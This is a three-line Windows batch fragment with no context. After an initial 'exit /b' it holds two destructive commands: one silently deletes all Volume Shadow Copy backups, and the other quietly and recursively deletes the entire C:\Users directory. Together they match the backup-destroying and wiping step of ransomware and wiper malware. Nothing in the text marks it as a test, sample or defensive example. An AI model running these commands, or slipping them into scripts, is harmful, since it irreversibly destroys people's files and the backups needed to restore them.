exit /b
vssadmin delete shadows /all /quiet
rd /s /q C:\Users
